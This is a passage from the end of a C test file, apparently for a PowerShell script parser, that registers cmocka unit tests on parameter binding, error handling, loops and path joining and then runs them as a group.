      cmocka_unit_test(what_the_grammar_lacks_is_respelled),
      cmocka_unit_test(a_value_in_what_cannot_be_parsed_is_a_warning),
      cmocka_unit_test(a_file_that_is_taken_in_gives_its_functions),
      cmocka_unit_test(a_step_writes_the_runners_files),
      cmocka_unit_test(more_ways_to_run_and_to_check),
      cmocka_unit_test(a_script_binds_its_parameters),
      cmocka_unit_test(an_error_ends_a_step_unless_it_is_told_not_to),
      cmocka_unit_test(a_script_finds_its_own_folder),
      cmocka_unit_test(bound_parameters_are_handed_on),
      cmocka_unit_test(a_function_checks_its_parameters_and_lists_are_followed),
      cmocka_unit_test(words_and_members_are_taken_as_powershell_takes_them),
      cmocka_unit_test(a_path_is_joined_from_all_its_parts),
      cmocka_unit_test(a_called_script_in_utf16_is_an_error),
      cmocka_unit_test(a_script_may_survive_an_error),
      cmocka_unit_test(what_is_true_and_what_is_null),
      cmocka_unit_test(output_is_kept_and_selected),
      cmocka_unit_test(lists_and_builders_are_changed),
      cmocka_unit_test(an_attribute_may_let_a_value_through),
      cmocka_unit_test(options_and_escapes_are_read_as_values),
      cmocka_unit_test(matches_come_from_lines_and_compiled_patterns),
      cmocka_unit_test(no_member_or_word_is_lost),
      cmocka_unit_test(arguments_reach_their_parameters),
      cmocka_unit_test(loops_classes_blocks_and_aliases),
      cmocka_unit_test(parameters_have_positions_aliases_and_scripts),
      cmocka_unit_test(a_flag_or_a_list_of_faults_is_a_check),
      cmocka_unit_test(values_are_followed_through_loops_and_cmdlets),
  };
  return cmocka_run_group_tests(tests, NULL, NULL);
}
